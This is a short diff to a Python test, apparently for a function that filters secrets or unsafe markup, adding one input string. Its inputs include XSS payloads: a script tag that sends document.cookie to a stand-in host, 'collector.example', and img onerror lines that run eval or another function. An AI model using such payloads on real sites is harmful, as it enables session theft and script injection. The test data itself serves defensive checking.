@@ -99,6 +99,7 @@ def test_only_the_secret_goes(text, expected):
         "/api/v2/customerAccountSettings/notificationPreferences",
         "<script>fetch('//collector.example/?cookie='+document.cookie)</script>",
         "<img src=x onerror=eval(String.fromCharCode(97,108))>",
+        "<img src=x onerror=sendAll2(x)>",
         "<code>print(1)</code> Basic information, 東京",
     ],
 )
